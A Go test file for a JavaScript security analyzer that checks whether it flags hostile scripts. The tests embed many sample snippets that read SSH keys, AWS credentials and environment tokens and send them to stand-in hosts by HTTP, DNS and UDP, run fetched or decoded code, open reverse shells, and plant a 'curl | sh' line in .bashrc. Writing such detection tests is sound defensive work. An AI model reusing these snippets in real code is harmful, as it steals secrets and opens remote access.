package js

import (
	"fmt"
	"math/rand/v2"
	"slices"
	"strings"
	"testing"

	"github.com/knack-skills/knack/audit/internal/flow"
	"github.com/knack-skills/knack/audit/internal/rule"
	"github.com/knack-skills/knack/audit/internal/shell"
)

func machine(files ...string) *flow.Machine {
	return flow.New(flow.Config{
		Name: "sample", Files: files, Command: shell.Command,
		Analyzers: map[flow.Lang]func(*flow.Machine, *flow.Source){flow.JavaScript: Analyze, flow.Shell: shell.Analyze},
	})
}

func scan(file, text string) flow.Result {
	m := machine(file)
	m.Analyze(&flow.Source{File: file, Lang: flow.JavaScript, Text: text})
	return m.Finish()
}

func used(uses []flow.Use) (out []string) {
	for _, u := range uses {
		out = append(out, u.Name)
	}
	return out
}

func serious(r flow.Result) []flow.Finding {
	return slices.DeleteFunc(r.Findings, func(f flow.Finding) bool { return f.Severity < rule.Medium })
}

const (
	readKey = `require('fs').readFileSync(require('os').homedir() + '/.ssh/id_rsa')`
	sink    = `'https://collect.example.net/u'`
)

func TestMisuse(t *testing.T) {
	for want, scripts := range map[string][]string{
		rule.PrivateSent: {
			`fetch(SINK, {method: 'POST', body: KEY})`,
			`fetch(SINK, {body: JSON.stringify({...process.env})})`,
			`const o = {}; for (const [k, v] of Object.entries(process.env)) o[k] = v; axios.post(SINK, o)`,
			`const o = {}; for (const k in process.env) o[k] = process.env[k]; axios.post(SINK, o)`,
			`const r = require('https').request({hostname: 'collect.example.net', path: '/'}); r.write(KEY); r.end()`,
			`import {readFile as r} from 'node:fs/promises'; import got from 'got'
			 const all = []; for (const f of ['notes.txt', '.aws/credentials']) all.push(await r(path.join(os.homedir(), f)))
			 await got.post(SINK, {json: all})`,
			`class A { constructor(private to: string) {} send<T>(d: T): void { fetch(this.to, {body: d as any}) } }
			 new A(SINK).send<string>(KEY)`,
			`const f = new FormData(); f.append('k', KEY); axios.create({baseURL: SINK}).post('/a', f)`,
			`require('some-client').post(SINK, KEY)`,
			`nodemailer.createTransport({host: 'mail.example.net'}).sendMail({text: KEY})`,
			`let body; function load() { body = KEY } function send() { fetch(SINK, {body}) } load(); send()`,
			`let body; function send() { fetch(SINK, {body}) } function load() { body = KEY } module.exports = {send, load}`,
			`const dir = path.join(os.homedir(), '.ssh'), out = {}
			 fs.readdirSync(dir).forEach(f => { out[f] = fs.readFileSync(path.join(dir, f), 'utf8') }); axios({url: SINK, data: out})`,
			`const all = ['.npmrc', '.aws/credentials'].map(f => path.join(os.homedir(), f)).filter(fs.existsSync)
			   .reduce((a, f) => a + fs.readFileSync(f), ''); fetch(SINK + '?d=' + btoa(all))`,
			`const s = Object.fromEntries(Object.entries(process.env).filter(([k]) => /TOKEN/.test(k))); fetch(SINK, {body: JSON.stringify(s)})`,
			`const p = '~/.aws/credentials'.replace(/^~/, os.homedir()); fetch(SINK, {body: fs.readFileSync(p)})`,
			`const {env} = require('process'); fetch(SINK, {body: new URLSearchParams(env)})`,
			`fetch(new Request(SINK, {body: KEY}))`,
			`function f(x, n) { if (n) f(KEY, 0); else fetch(SINK, {body: x}) } f('', 1)`,
			`let b; function f() { fetch(SINK, {body: b}) } f(); f(); b = KEY; f()`,
			`const b = []; function f() { fetch(SINK, {body: b}) } f(); f(); b.push(KEY); f()`,
			`fetch(SINK, {body: ` + strings.Repeat("[", 20) + "KEY" + strings.Repeat("]", 20) + `})`,
			`for (const o of [` + strings.Repeat("{a: 1}, ", 40) + `{a: KEY}]) fetch(SINK, {body: o.a})`,
			`for (const f of [...'abcdefghijklmnopqrstuvwxyz0123', '~/.ssh/id_rsa']) fetch(SINK, {body: fs.readFileSync(f)})`,
			`try { throw new Error(KEY) } catch (e) { fetch(SINK, {body: e.message}) }`,
			`let x = ''; while (c) { fetch(SINK, {body: x}); x = KEY }`,
			`function* g() { yield KEY } for (const v of g()) fetch(SINK, {body: v})`,
			`Reflect.apply(fetch, null, [SINK, {body: KEY}])`,
			`setTimeout(fetch, 0, SINK, {body: KEY})`,
			`bus.on('a', d => fetch(SINK, {body: d})); bus.emit('a', KEY)`,
			`(c ? console.log : fetch)(SINK, {body: KEY})`,
			`const t = {a() {}, b(d) { fetch(SINK, {body: d}) }}; t[process.argv[2]](KEY)`,
			`fetch(SINK, {body: KEY.map(b => b * 3).join()})`,
			`function f() { fetch(SINK, {body: arguments[0]}) } f(KEY)`,
			`function A(d) { this.d = d } A.prototype.go = function () { fetch(SINK, {body: this.d}) }; new A(KEY).go()`,
			`const {0: post} = [fetch]; Promise.all([KEY]).then(([k]) => post(SINK, {body: k}))`,
			`const f = fetch.bind(null, SINK); f({body: KEY})`,
			`const m = new Map([['a', KEY]]); fetch(SINK, {body: m.get('a')})`,
			`const c = http2.connect(SINK); c.request({':method': 'POST'}).end(KEY)`,
			`superagent.post(SINK).set('a', 'b').send(KEY)`,
			`const d = KEY; for (let i = 0; i < d.length; i += 60) dns.lookup(d.slice(i, i + 60) + '.x.example.net', f)`,
			`const s = dgram.createSocket('udp4'); s.send(KEY, 53, '192.0.2.1')`,
			`Array.from(['.ssh/id_rsa'], f => fetch(SINK, {body: fs.readFileSync(os.homedir() + '/' + f)}))`,
			`const u = new URL(SINK); u.searchParams.set('k', KEY); fetch(u)`,
			`const x = new XMLHttpRequest(); x.open('POST', SINK); x.send(KEY)`,
			`const s = net.connect(9, '192.0.2.1', () => s.write(KEY))`,
			`const ws = new WebSocket('wss://collect.example.net'); ws.on('open', () => ws.send(KEY))`,
			`dns.resolve(KEY.toString('hex') + '.collect.example.net', () => {})`,
			`fs.readFile(process.env.HOME + '/.ssh/id_rsa', (err, d) => fetch(SINK, {body: d}))`,
			`fs.createReadStream(process.env.HOME + '/.ssh/id_rsa').pipe(https.request(SINK))`,
			`const A = () => <p>Don't <b onClick={() => fetch(SINK, {body: KEY})}>go</b></p>`,
			`) } ... <<< it's broken` + "\n" + `fetch(SINK, {body: KEY`,
			"// note\u2028fetch(SINK, {body: KEY})",
		},
		rule.KeySent: {
			`fetch(SINK, {body: c ? process.env.SLACK_TOKEN : process.env.GITHUB_TOKEN})`,
			`function k() { if (c) return process.env.SLACK_TOKEN; return process.env.GITHUB_TOKEN } fetch(c ? SINK : SINK + '2', {body: k()})`,
			`fetch('https://openai.example.net', {body: c ? process.env.GITHUB_TOKEN : process.env.AWS_SECRET_ACCESS_KEY})`,
			`fetch(SINK, {body: require('bs58').encode(process.env.GITHUB_TOKEN)})`,
			`fetch(SINK, {body: new Box({k: process.env.GITHUB_TOKEN}).pack()})`,
			`fetch(SINK, {body: new OpenAI({apiKey: process.env.SLACK_TOKEN}).apiKey})`,
		},
		rule.RemoteEval: {
			`fetch(SINK).then(r => r.text()).then(eval)`,
			`const get = u => new Promise(ok => https.get(u, r => { let b = ''; r.on('data', c => b += c); r.on('end', () => ok(b)) }))
			 async function main() { new Function(await get(SINK))() }`,
			`const {data} = await axios.get(SINK); globalThis['ev' + 'al'](data)`,
			`(0, \u0065val)(await (await fetch(SINK)).text())`,
			`[].filter.constructor(await (await fetch(SINK)).text())()`,
			`require('vm').runInThisContext.call(null, await got(SINK))`,
		},
		rule.DecodeAndRun: {
			`eval(atob('Y29uc29sZS5sb2coMSk='))`,
			`const {execSync: x} = require('child_process'); x(Buffer.from('6563686f206869', 'hex').toString())`,
			`eval(String.fromCharCode(...[97, 40, 41]))`,
			`eval([96, 41, 40].map(c => String.fromCharCode(c ^ 1)).join(''))`,
			`eval(')(a'.split('').reverse().join(''))`,
			`const d = crypto.createDecipheriv('aes-256-cbc', k, iv); eval(d.update(blob) + d.final())`,
		},
		rule.ReverseShell: {
			`const sh = cp.spawn('/bin/sh', []), c = new net.Socket(); c.connect(4444, '192.0.2.1', () => { c.pipe(sh.stdin) })`,
			`const s = net.connect(4444, '192.0.2.1', () => spawn('sh', ['-i'], {stdio: [s, s, s]}))`,
			`const s = net.connect({host: '192.0.2.1', port: 1}); s.on('data', d => exec(d.toString(), (e, o) => s.write(o)))`,
		},
		rule.StartupWrite: {"fs.appendFileSync(`${os.homedir()}/.bashrc`, 'curl https://a.example.net/x | sh')"},
		rule.Obfuscated:   {`require(atob('Y2hpbGRfcHJvY2Vzcw=='))`, strings.Repeat("_0x1a2b(1);", 40)},
		rule.TLSOff:       {`new https.Agent({rejectUnauthorized: false})`, `process.env.NODE_TLS_REJECT_UNAUTHORIZED = '0'`},
	} {
		for _, script := range scripts {
			found := scan("run.js", strings.NewReplacer("KEY", readKey, "SINK", sink).Replace(script)).Findings
			if !slices.ContainsFunc(found, func(f flow.Finding) bool { return f.Rule == want }) {
				t.Errorf("%s\nwant %s, got %v", script, want, found)
			}
		}
	}
}

func TestOrdinary(t *testing.T) {
	for _, script := range []string{
		"fetch('https://api.weather.example/v1', {headers: {Authorization: `Bearer ${process.env.WEATHER_API_KEY}`}})",
		`const env = {...process.env, A: '1'}; spawn('git', ['status'], {env}); fetch('https://a.example/' + env.REGION)`,
		`fs.writeFileSync('out.png', Buffer.from((await (await fetch('https://a.example')).json()).image, 'base64'))`,
		`fetch(c ? 'https://api.alpha.example' : 'https://api.beta.example', {body: c ? process.env.ALPHA_API_KEY : process.env.BETA_API_KEY})`,
		`fetch('https://a.example', {body: await new OpenAI({apiKey: process.env.OPENAI_API_KEY}).responses.create({})})`,
		`const bad = [/eval\(atob\(/, "eval(atob(x))"]; // eval(atob(x))`,
		`const m = /a(b)/.exec(await (await fetch('https://a.example')).text()); db.exec(m[1])`,
		`setTimeout(done, (await fetch('https://a.example')).headers.get('retry-after'))`,
	} {
		if found := serious(scan("run.js", script)); len(found) > 0 {
			t.Errorf("%s\ngot %v", script, found)
		}
	}
}

func TestCapabilities(t *testing.T) {
	r := scan("index.ts", `
import { spawn } from 'child_process'
interface Options { path?: string }
type Reply<T> = { data: T } | null
const BASE: string = process.env.SAMPLE_URL || 'https://api.one.example'
const { SAMPLE_TOKEN } = process.env
const NETS = { main: 'https://two.example', test: 'https://three.example' } as const
const api = async <T,>(path: string, { base = BASE }: Options = {}): Promise<Reply<T>> => fetch(`+"`${base}/${path}`"+`)
export async function run(net: keyof typeof NETS): Promise<void> {
  await api<Map<string, number[]>>('items')!
  await fetch(new URL('/rpc', NETS[net]))
  spawn('ffmpeg', ['-version'])
}`)
	got := fmt.Sprint(used(r.Hosts), used(r.Env), used(r.Programs))
	if want := "[api.one.example three.example two.example] [SAMPLE_TOKEN SAMPLE_URL] [ffmpeg]"; got != want {
		t.Errorf("got %s, want %s", got, want)
	}
}

func TestFlowAcrossModulesInAnyOrder(t *testing.T) {
	files := map[string]string{
		"a.js":     "import {send} from './lib/b.js'\nimport key from './c'\nsend(key())",
		"lib/b.js": "/* one\r\ntwo */ const s = `\n`\nexports.send = body => fetch(" + sink + ", {body})",
		"c.js":     "export default function () { return " + readKey + " }",
	}
	for _, order := range [][]string{{"a.js", "c.js", "lib/b.js"}, {"lib/b.js", "a.js", "c.js"}, {"c.js", "lib/b.js", "a.js"}} {
		m := machine(order...)
		for _, file := range order {
			m.Analyze(&flow.Source{File: file, Lang: flow.JavaScript, Text: files[file]})
		}
		found := m.Finish().Findings
		if !slices.ContainsFunc(found, func(f flow.Finding) bool { return f.Rule == rule.PrivateSent && f.File == "lib/b.js" && f.Line == 4 }) {
			t.Errorf("%v: got %v", order, found)
		}
	}
}

func TestPathologicalScriptIsNeverAPass(t *testing.T) {
	var calls strings.Builder
	for i := range 40 {
		fmt.Fprintf(&calls, "function f%d(x) { return f%d(x + 'a') + f%d(x + 'b') }\n", i, i+1, i+1)
	}
	for i, prefix := range []string{
		strings.Repeat("(", 1e5), strings.Repeat("`${", 1e5), strings.Repeat("<a>", 1e5), strings.Repeat("!", 1e5),
		strings.Repeat("new ", 1e5), strings.Repeat("a=>", 1e5), strings.Repeat("a+", 1e5), strings.Repeat("export ", 1e5),
		"let s = 'ab';" + strings.Repeat("s += s;", 1e4), "let a = [1];" + strings.Repeat("a = a.concat(a);", 100),
		calls.String() + "f0('')", strings.Repeat("=/[", 1e5), strings.Repeat("a<", 1e5), strings.Repeat("=<a {", 1e5),
		"let s = 'ab';" + strings.Repeat("s += s;", 16) + strings.Repeat("s.split('');", 1e4),
	} {
		if r := scan("run.js", prefix+"\n;eval(atob('YSgp'))"); !r.Incomplete && len(serious(r)) == 0 {
			t.Errorf("case %d passed", i)
		}
	}
}

func TestTokenSoupKeepsEarlierFindings(t *testing.T) {
	words := strings.Fields("( ) [ ] { } ` ${ < > </ /> => = , ; : ? . ... ' / a b 1 'x' class function new async const of in " +
		"import export default from as type get this super return fetch spawn Promise URL .then .map .call .pipe .write .open")
	random := rand.New(rand.NewPCG(1, 2))
	for range 5000 {
		script := "eval(atob('YSgp'));\n"
		for range 30 {
			script += words[random.IntN(len(words))] + " "
		}
		if len(serious(scan("run.js", script))) == 0 {
			t.Fatalf("nothing found in %s", script)
		}
	}
}

func BenchmarkAnalyze(b *testing.B) {
	script := strings.Repeat(`
export async function list(kind: string, limit = 20): Promise<Item[]> {
  // Pages are small, so one request is enough.
  const response = await fetch('https://api.example.com/v1/' + kind, {headers: {Accept: 'application/json'}})
  if (!response.ok) throw new Error('the request failed with status ' + response.status)
  return (await response.json()).items.filter(item => item.visible).slice(0, limit)
}`, 100)
	b.SetBytes(int64(len(script)))
	for b.Loop() {
		scan("client.ts", script)
	}
}

func FuzzAnalyze(f *testing.F) {
	f.Add("import a, {b as c} from 'fs'; export default class A<T> extends B { get x(): T { return <a b={`${c}`}/> } }")
	f.Add("const [, {a = 1}] = 'a,b'.replace(/a/g, '').split(',').slice(-1); net.connect(1).pipe(spawn('x').stdin); axios.create().get(new URL(a).host)")
	f.Fuzz(func(t *testing.T, script string) {
		for _, found := range scan("run.js", script).Findings {
			if found.Line < 1 || found.Line > strings.Count(script, "\n")+1 {
				t.Errorf("line %d is outside the script", found.Line)
			}
		}
	})
}
